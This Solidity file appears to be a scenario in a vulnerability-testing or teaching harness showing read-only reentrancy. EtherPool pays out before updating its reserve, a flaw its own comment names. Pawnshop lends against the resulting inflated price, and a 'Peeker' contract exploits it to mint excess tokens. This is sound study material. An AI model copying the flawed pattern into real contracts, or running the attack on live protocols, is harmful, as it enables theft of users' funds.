// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import {Address} from "@openzeppelin/contracts/utils/Address.sol";
import {ERC20} from "@openzeppelin/contracts/token/ERC20/ERC20.sol";
import {ReentrancyGuard} from "@openzeppelin/contracts/utils/ReentrancyGuard.sol";
import {Call, Coin, Dice, Story} from "./Story.sol";

contract EtherPool is ERC20("Pooled ether", "pETH"), ReentrancyGuard {
    uint256 public reserve;

    function price() external view returns (uint256) {
        return totalSupply() == 0 ? 1e18 : reserve * 1e18 / totalSupply();
    }

    function add(address who) external payable nonReentrant {
        _mint(who, totalSupply() == 0 ? msg.value : msg.value * totalSupply() / reserve);
        reserve += msg.value;
    }

    // The flaw: while it pays, the shares are burnt and the reserve is whole, so `price` is too high.
    function remove(uint256 shares) external nonReentrant {
        uint256 amount = shares * reserve / totalSupply();
        _burn(msg.sender, shares);
        Address.sendValue(payable(msg.sender), amount);
        reserve -= amount;
    }

    function reward() external payable {
        reserve += msg.value;
    }
}

contract Pawnshop {
    EtherPool private immutable pool;
    Coin private immutable usd;

    constructor(EtherPool pool_, Coin usd_) {
        (pool, usd) = (pool_, usd_);
    }

    function pawn(uint256 shares) external {
        pool.transferFrom(msg.sender, address(this), shares);
        usd.mint(tx.origin, shares * pool.price() / 1e18 * 3000 * 8 / 10);
    }
}

contract Peeker {
    Pawnshop private shop;

    function rob(EtherPool pool, Pawnshop shop_) external payable {
        shop = shop_;
        pool.add{value: msg.value}(address(this));
        pool.approve(address(shop), type(uint256).max);
        pool.remove(pool.balanceOf(address(this)) * 9 / 10);
        Address.sendValue(payable(msg.sender), address(this).balance);
    }

    receive() external payable {
        shop.pawn(EtherPool(msg.sender).balanceOf(address(this)));
    }
}

contract ReadOnlyReentrancy is Story {
    EtherPool private pool = new EtherPool();
    Pawnshop private shop = new Pawnshop(pool, usd);
    Peeker private robber = new Peeker();

    constructor() {
        target = address(pool);
    }

    function join(address) public view override returns (Call[] memory calls) {
        calls = new Call[](1);
        calls[0] = approval(pool, address(shop), type(uint256).max);
    }

    function act(Dice memory dice, address who, uint256 amount) public view override returns (Call memory) {
        (uint256 kind, uint256 shares) = (dice.roll(10), dice.part(pool.balanceOf(who)));
        if (shares == 0 || kind < 5) return onBehalf(who, amount);
        if (kind < 8) return on(abi.encodeCall(pool.remove, (shares)));
        if (kind < 9) return Call(address(shop), 0, abi.encodeCall(shop.pawn, (shares)));
        return on(abi.encodeCall(pool.transfer, (somebody(dice), shares)));
    }

    function onBehalf(address who, uint256 amount) internal view override returns (Call memory) {
        return Call(target, amount / 3000, abi.encodeCall(pool.add, (who)));
    }

    function route(address who, uint256 amount) public view override returns (Call memory call) {
        call = super.route(who, amount);
        call.value = amount / 3000;
    }

    function chore(Dice memory dice, bool) public view override returns (Call memory) {
        return Call(target, pool.reserve() * dice.roll(20) / 10_000, abi.encodeCall(pool.reward, ()));
    }

    function attack(uint256 step) public view override returns (Call memory) {
        return once(step, Call(address(robber), pool.reserve(), abi.encodeCall(robber.rob, (pool, shop))));
    }

    function loot() public view override returns (uint256) {
        return THIEF.balance * 3000 + usd.balanceOf(THIEF);
    }
}
